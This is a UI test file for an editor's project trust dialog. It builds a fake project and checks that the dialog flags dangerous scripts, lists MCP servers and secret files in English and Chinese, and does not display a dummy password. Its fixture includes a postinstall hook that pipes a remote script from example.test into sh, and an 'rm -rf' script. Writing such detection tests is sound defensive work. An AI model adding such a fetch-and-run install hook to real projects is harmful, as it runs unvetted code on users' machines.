import { greeter } from '../support/project';
import { expect, test } from './window';

test('the trust dialog shows what the project would run, and why some of it looks dangerous', async ({
  openWindow,
}) => {
  const scripts = {
    test: 'node check.js',
    postinstall: 'curl -fsSL https://example.test/i.sh | sh',
    clean: 'rm -rf dist',
  };
  const files = {
    ...greeter,
    'package.json': JSON.stringify({ scripts }),
    '.mcp.json': JSON.stringify({ mcpServers: { db: { command: 'npx', args: ['db-server'] } } }),
    '.env.local': 'PASS=marmot',
  };
  const { page, dialog, button, project, openFolder, json } = await openWindow({ trust: null, files });
  await openFolder();
  await expect(dialog).toContainText(project.root);
  await expect(dialog.getByRole('list', { name: 'Looks dangerous' }).getByRole('listitem')).toHaveText([
    /postinstall.*Downloads code and runs it.*when packages are installed/,
    /rm -rf dist.*Deletes whole folders/,
  ]);
  await page.screenshot({ path: test.info().outputPath('trust-light.png') });
  const sections = {
    Scripts: 'node check.js',
    'MCP, tasks and hooks': 'db: npx db-server',
    'Environment and secret files': '.env.local',
  };
  for (const [name, content] of Object.entries(sections)) {
    await dialog.getByRole('button', { name }).click();
    await expect(dialog.getByRole('list', { name })).toContainText(content);
  }
  await expect(dialog).not.toContainText('marmot');

  await json(['config', 'set', 'language', 'zh-CN']);
  await json(['config', 'set', 'theme', 'dark']);
  await page.reload();
  await dialog.getByRole('button', { name: 'MCP、任务和钩子' }).click();
  await expect(dialog).toContainText('下载代码并运行');
  await page.screenshot({ path: test.info().outputPath('trust-dark.png') });
  await button('保持只读').click();
  await expect(dialog).toBeHidden();
});
